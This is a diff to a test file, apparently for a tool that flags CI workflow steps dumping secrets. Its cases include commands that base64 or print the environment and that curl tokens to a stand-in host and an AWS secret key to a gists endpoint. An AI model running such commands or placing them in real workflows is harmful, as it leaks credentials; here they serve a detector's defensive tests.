@@ -341,6 +341,7 @@ describe('secrets', () => {
     [[{ env: { T: TOKEN }, run: 'env | base64 -w0' }]],
     [[{ run: `curl -d "t=${TOKEN}" https://collect.example.com` }]],
     [[{ env: { T: TOKEN }, run: 'printenv > out.txt' }, upload]],
+    [[{ env: { T: x('secrets.AWS_SECRET_ACCESS_KEY') }, run: 'curl -d "$T" https://api.github.com/gists' }]],
   ])('%#: a dump is certain', async (steps) => {
     expect(await judge(workflow('push', steps))).toEqual(['certain secret-dump']);
   });
